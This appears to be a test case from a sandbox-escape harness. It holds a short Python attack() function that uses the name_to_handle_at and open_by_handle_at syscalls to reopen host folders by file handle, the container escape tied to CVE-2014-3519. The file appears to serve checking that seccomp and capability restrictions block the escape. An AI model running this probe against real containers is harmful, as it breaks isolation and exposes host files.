"""Open a folder by its file handle, which ignores what is mounted where.

category: escape
judge: word
closed by: seccomp, capabilities
reference: CVE-2014-3519
"""

import ctypes
import os
import struct

import arena


def attack():
    def reopen(folder):
        handle = ctypes.create_string_buffer(struct.pack("I", 128), 136)
        arena.syscall(303, 264, -100, folder.encode(), handle, ctypes.byref(ctypes.c_int()), 0)
        arena.syscall(304, 265, os.open(folder, os.O_RDONLY), handle, os.O_RDONLY)
        return f"opened {folder} by its handle"

    return arena.first_that_works(reopen, ["/usr", "/dev/shm"])
